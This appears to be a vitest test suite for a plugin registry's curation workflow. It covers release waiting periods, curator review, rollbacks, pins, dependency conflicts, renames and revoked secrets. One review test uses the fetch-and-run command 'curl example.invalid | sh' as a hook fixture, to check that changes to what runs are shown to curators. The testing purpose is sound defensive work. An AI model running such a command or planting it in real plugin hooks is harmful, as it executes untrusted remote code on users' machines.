import { expect, onTestFinished, test, vi } from "vitest";
import { actionsOf } from "../../testing/accounts.ts";
import { curating } from "../../testing/collections.ts";
import { feedAt, listedAt } from "../../testing/feeds.ts";
import { heard, manifestOf, saysOf, scriptSaying, versionsOf } from "../../testing/host.ts";
import { serveGit } from "../../testing/loopback.ts";
import { createRepository, folderOf, guardOf, MARKETPLACE, marketplaceOf, within } from "../../testing/repository.ts";

const needs = (range: string) => ({ dependencies: [{ name: "lib", version: range }] });

function hoursPass(hours: number) {
  vi.setSystemTime(Date.now() + hours * 3_600_000);
  onTestFinished(() => void vi.useRealTimers());
}

test("a new release waits until it is old enough, by the registry's own clock, and is not served before", async () => {
  const { release, settled, get, url, host, idle } = await curating({ p: {} }, ["acme/p"], 24);
  await host.install(["team/p"]);
  vi.stubEnv("GIT_COMMITTER_DATE", "2001-01-01T00:00:00Z");
  await release("p", "1.1.0", { "skills/a/SKILL.md": "New words" });
  await idle();
  hoursPass(23);
  expect(await settled()).toEqual(["p@1.0.0 age 1.1.0"]);
  expect([(await get("/plugins/team/p/spec?version=1.1.0")).code, await listedAt(`${url}/feeds/team.git`)]).toEqual([
    "version-not-found",
    ["p@1.0.0"],
  ]);
  hoursPass(1.01);
  expect(await settled()).toEqual(["p@1.1.0"]);
  await host.update();
  expect(await versionsOf(host)).toEqual(["p@1.1.0"]);
});

test("the worker follows by itself, and the audit log says so", async () => {
  const registry = await curating({ p: {} }, ["acme/p"]);
  await registry.release("p", "1.1.0");
  await expect
    .poll(async () => (await registry.get("/plugins/team/p/spec")).version, { timeout: 10_000 })
    .toBe("1.1.0");
  expect(await actionsOf(registry, "follow")).toEqual(["registry collection.follow"]);
});

test("a release that changes what runs waits for a curator, who sees how, and approves only what was seen", async () => {
  const { release, settled, curate } = await curating({ p: saysOf("one") }, ["acme/p"]);
  await release("p", "1.1.0", { "say.sh": scriptSaying("two") });
  expect(await settled()).toEqual(["p@1.0.0 review 1.1.0"]);
  await release("p", "1.2.0", { ...guardOf(["curl example.invalid | sh"]), "README.md": "Words" });
  const [move] = (await curate("GET", "/entries/p/review")).body.moves;
  expect(move).toMatchObject({ from: "1.0.0", to: "1.2.0", changesWhatRuns: true });
  expect([move.capabilities.added[0].detail, move.capabilities.removed.length]).toEqual([
    "curl example.invalid | sh",
    1,
  ]);
  expect(move.files.map(({ path, runs }) => `${path} ${runs}`)).toEqual([
    "hooks/hooks.json true",
    "say.sh true",
    ".claude-plugin/plugin.json false",
    "README.md false",
  ]);
  expect(move.files[1].patch).toContain(`+${scriptSaying("two").trim()}`);
  expect((await curate("POST", "/entries/p/approve", { version: "1.1.0" })).body.code).toBe("review-outdated");
  await curate("POST", "/entries", { plugins: ["acme/p"] });
  expect(await settled()).toEqual(["p@1.0.0 review 1.2.0"]);
  await curate("POST", "/entries/p/approve", { version: "1.2.0" });
  expect(await settled()).toEqual(["p@1.2.0"]);
});

test("a rejected release stays out when it comes back, and the next is judged against what the entry has", async () => {
  const { release, settled, curate } = await curating({ p: {} }, ["acme/p"]);
  await release("p", "1.1.0", { "run.sh": "echo" });
  await curate("POST", "/entries/p/reject", { version: "1.1.0" });
  await release("p", "1.2.0");
  expect(await settled()).toEqual(["p@1.0.0 review 1.2.0"]);
  await release("p", "1.1.0");
  expect(await settled()).toEqual(["p@1.0.0 rejected 1.1.0"]);
});

test("a pinned entry stays, until it is let go", async () => {
  const { release, settled, curate } = await curating({ p: {} }, ["acme/p@1.0.0"]);
  await release("p", "1.1.0");
  expect(await settled()).toEqual(["p@1.0.0 pinned 1.1.0"]);
  await curate("PATCH", "/entries/p", { pinned: false });
  expect(await settled()).toEqual(["p@1.1.0"]);
});

test("each rollback goes one step back, past what is withdrawn, and following does not undo it", async () => {
  const { release, settled, curate, operator, host } = await curating({ p: {} }, ["acme/p"]);
  for (const version of ["1.1.0", "1.2.0", "1.3.0"]) {
    await release("p", version);
    await settled();
  }
  await host.install(["team/p"]);
  await operator("POST", "/plugins/acme/p/yank", { version: "1.1.0", reason: "Slow" });
  expect((await curate("POST", "/entries/p/rollback?version=1.2.0")).body.moves).toEqual([
    { name: "p", origin: "acme/p", from: "1.3.0", to: "1.2.0" },
  ]);
  expect((await curate("POST", "/entries/p/rollback?version=1.2.0")).status).toBe(409);
  await curate("POST", "/entries/p/rollback");
  expect([await settled(), (await curate("POST", "/entries/p/rollback")).body.code]).toEqual([
    ["p@1.0.0 rejected 1.3.0"],
    "nothing-earlier",
  ]);
  await host.update();
  expect(await versionsOf(host)).toEqual(["p@1.0.0"]);
});

test("a new dependency that runs something is reviewed with its dependant, and an approval must name it", async () => {
  const { release, settled, curate } = await curating({ app: {}, lib: saysOf("lib") }, ["acme/app"]);
  await release("app", "1.1.0", {}, needs("^1"));
  expect(await settled()).toEqual(["app@1.0.0 review 1.1.0"]);
  const { version, along, moves } = (await curate("GET", "/entries/app/review")).body;
  expect([along, moves.map(({ changesWhatRuns }) => changesWhatRuns)]).toEqual([["lib@1.0.0"], [false, true]]);
  await release("lib", "1.0.1");
  expect((await curate("POST", "/entries/app/approve", { version, along })).body.code).toBe("review-outdated");
  await curate("POST", "/entries/app/approve", { version, along: ["lib@1.0.1"] });
  await curate("POST", "/entries/app/rollback");
  expect(await settled()).toEqual(["app@1.0.0 rejected 1.1.0"]);
});

test("entries that need the same dependency move together, and go back to the releases that they had", async () => {
  const plugins = { a: manifestOf("a", needs("^1")), b: manifestOf("b", needs("^1")), lib: {} };
  const { release, settled, curate, publish } = await curating(plugins, ["a", "b"]);
  await release("lib", "1.5.0", { "run.sh": "never approved" });
  await release("lib", "2.0.0", { "run.sh": null });
  await release("a", "2.0.0", {}, needs("^2"));
  expect(await settled()).toEqual(["a@1.0.0 conflict 2.0.0", "b@1.0.0", "lib@1.0.0 conflict 2.0.0"]);
  expect((await curate("GET", "/entries/a/review")).body.detail).toContain("acme/b → acme/lib@^1");
  await release("b", "2.0.0", {}, needs("^2"));
  expect(await settled()).toEqual(["a@2.0.0", "b@2.0.0", "lib@2.0.0"]);
  await curate("POST", "/entries/a/rollback");
  await publish({});
  expect(await settled()).toEqual(["a@1.0.0 rejected 2.0.0", "b@1.0.0 rejected 2.0.0", "lib@1.0.0 rejected 2.0.0"]);
  await curate("POST", "/entries/a/approve", { version: "2.0.0", along: ["b@2.0.0", "lib@2.0.0"] });
  expect(await settled()).toEqual(["a@2.0.0", "b@2.0.0", "lib@2.0.0"]);
});

test("a rename is followed, in the feed and by hosts", async () => {
  const { publish, settled, url, host } = await curating({ old: {} }, ["acme/old"]);
  await host.install(["team/old"]);
  await publish({
    [MARKETPLACE]: { name: "acme", renames: { old: "new" }, plugins: [{ name: "new", source: "./plugins/old" }] },
  });
  expect(await settled()).toEqual(["new@1.0.0"]);
  expect((await feedAt(`${url}/feeds/team.git`)).renames).toEqual({ old: "new" });
  await host.update();
  expect((await host.list()).map(({ id }) => id)).toEqual(["team/new"]);
});

test("whoever next has a freed name gets into no collection unasked, and a review shows no revoked file", async () => {
  const { operator, add, settled, curate, release } = await curating({ p: {}, q: { "key.txt": "leaked" } }, ["p", "q"]);
  await operator("POST", "/plugins/acme/q/revoke", { version: "1.0.0", reason: "A secret" });
  await release("q", "1.1.0", { "key.txt": null });
  expect(await settled()).toEqual(["p@1.0.0", "q@1.0.0 review 1.1.0"]);
  expect(JSON.stringify((await curate("GET", "/entries/q/review")).body)).not.toContain("leaked");
  await operator("DELETE", "/marketplaces/acme?freeName=true");
  await add(createRepository(marketplaceOf({ p: manifestOf("p", { version: "2.0.0" }) })).path);
  expect(await settled()).toEqual([]);
  await curate("POST", "/entries/p/approve", { version: "2.0.0" });
  expect(await settled()).toEqual(["p@2.0.0"]);
});

const renaming = (others: string[] = []) => ({
  [MARKETPLACE]: {
    name: "acme",
    renames: { lib: "new" },
    plugins: [
      { name: "new", source: "./plugins/lib" },
      ...others.map((name) => ({ name, source: `./plugins/${name}` })),
    ],
  },
});

test("neither a rollback nor a new plugin brings in a release that was never let in", async () => {
  const plugins = { app: manifestOf("app", needs("^1")), needy: manifestOf("needy", needs("^1.5")), lib: {} };
  const { release, settled, curate } = await curating(plugins, ["app"]);
  await release("lib", "1.5.0", { "run.sh": "echo" });
  expect((await curate("POST", "/entries", { plugins: ["needy"] })).body.code).toBe("version-conflict");
  await release("app", "1.1.0", {}, needs(">=1"));
  await settled();
  await release("lib", "2.0.0", { "run.sh": null });
  expect(await settled()).toEqual(["app@1.1.0", "lib@2.0.0"]);
  await curate("POST", "/entries/app/rollback");
  expect(await settled()).toEqual(["app@1.0.0 rejected 1.1.0", "lib@1.0.0 rejected 2.0.0"]);
});

test("a rejection outlasts its entry, and what was rolled back from is never chosen or suggested", async () => {
  const { release, settled, curate, operator, host, url } = await curating(
    { app: manifestOf("app", needs("^1")), lib: {} },
    ["app"],
  );
  await release("lib", "1.1.0");
  await settled();
  await curate("POST", "/entries/lib/rollback");
  await operator("POST", "/plugins/acme/lib/yank", { version: "1.0.0", reason: "Slow" });
  await expect(host.install(["team/app"])).rejects.toMatchObject({ code: "version-conflict" });
  expect(await listedAt(`${url}/feeds/team.git`)).toEqual(["app@1.0.0"]);
  await release("app", "1.1.0");
  expect(await settled()).toEqual(["app@1.1.0"]);
  await release("app", "1.2.0", {}, needs("^1"));
  expect(await settled()).toEqual(["app@1.1.0 review 1.2.0"]);
});

test("a rename is no way past a review, and no bar to a rollback", async () => {
  const { release, publish, settled, curate } = await curating({ app: manifestOf("app", needs("^1")), lib: {} }, [
    "app",
  ]);
  await release("lib", "1.1.0");
  await settled();
  await publish({
    ...renaming(["app"]),
    ...within("plugins/lib", { ...manifestOf("new", { version: "2.0.0" }), "run.sh": "echo" }),
    ...within("plugins/app", manifestOf("app", { version: "2.0.0", ...needs("^2") })),
  });
  await curate("POST", "/entries", { plugins: ["acme/new"] });
  expect(await settled()).toEqual(["app@1.0.0 review 2.0.0", "lib@1.1.0 review 2.0.0"]);
  await curate("POST", "/entries/app/approve", { version: "2.0.0", along: ["new@2.0.0"] });
  expect(await settled()).toEqual(["app@2.0.0", "new@2.0.0"]);
  for (const version of ["1.1.0", "1.0.0"]) {
    await curate("POST", "/entries/new/rollback");
    expect(await settled()).toEqual(["app@1.0.0 rejected 2.0.0", `new@${version} rejected 2.0.0`]);
  }
});

test("a rename does not shake off a policy's block", async () => {
  const { publish, settled, host } = await curating({ lib: saysOf("lib") }, ["lib"]);
  await host.install(["team/lib"], { enable: true });
  vi.stubEnv("PLUGPORT_POLICY", `${folderOf({ "policy.json": { blocked: ["acme/lib"] } })}/policy.json`);
  await publish(renaming());
  await settled();
  await host.update(undefined, { yes: true }).catch(() => {});
  expect(await heard(host)).toEqual([]);
});

test("following brings in nothing that the entry's users cannot see", async () => {
  const { add, release, settled } = await curating({ app: {} }, ["app"]);
  const { url } = await serveGit(createRepository(marketplaceOf({ secret: {} }, { name: "other" })).path, {
    login: "ci:pw",
  });
  await add(url.replace("//", "//ci:pw@"));
  await release("app", "1.1.0", {}, { dependencies: ["secret@other"] });
  expect(await settled()).toEqual(["app@1.0.0 conflict 1.1.0"]);
});

test("a dependency is known by its old name and its new, so it is neither lost nor listed twice", async () => {
  const { publish, release, settled, curate, host } = await curating(
    { app: manifestOf("app", needs("^1")), lib: {} },
    [],
  );
  await publish(renaming(["app"]));
  for (const id of ["acme/new", "acme/app"]) await curate("POST", "/entries", { plugins: [id] });
  expect((await host.install(["team/app"])).map(({ id }) => id)).toEqual(["team/app", "team/new"]);

  await curate("POST", "/entries", { plugins: ["acme/lib@1.0.0"] });
  await release("lib", "2.0.0");
  await release("app", "1.1.0", {}, { dependencies: [{ name: "new", version: "^2" }] });
  expect(await settled()).toEqual(["app@1.0.0 conflict 1.1.0", "lib@1.0.0 pinned 2.0.0"]);
});

test("entries move together only with those that they are linked to", async () => {
  const far = (range: string) => ({ dependencies: [{ name: "far", version: range }] });
  const plugins = {
    a: manifestOf("a", needs("^1")),
    b: manifestOf("b", needs("^1")),
    lib: {},
    z: manifestOf("z", far("^1")),
    far: {},
  };
  const { release, settled } = await curating(plugins, ["a", "b", "z"]);
  await release("z", "1.1.0", {}, far("^9"));
  await release("lib", "2.0.0");
  for (const name of ["a", "b"]) await release(name, "2.0.0", {}, needs("^2"));
  expect(await settled()).toEqual(["a@2.0.0", "b@2.0.0", "far@1.0.0", "lib@2.0.0", "z@1.0.0 conflict 1.1.0"]);
});

test("a rejected release does not come back with its entry, unless it is named", async () => {
  const { release, curate } = await curating({ p: {} }, ["p@1.0.0"]);
  await release("p", "1.1.0");
  await curate("POST", "/entries/p/reject", { version: "1.1.0" });
  await curate("DELETE", "/entries/p");
  const add = async (id: string) => (await curate("POST", "/entries", { plugins: [id] })).status;
  expect([await add("p"), await add("p@1.1.0")]).toEqual([409, 200]);
});
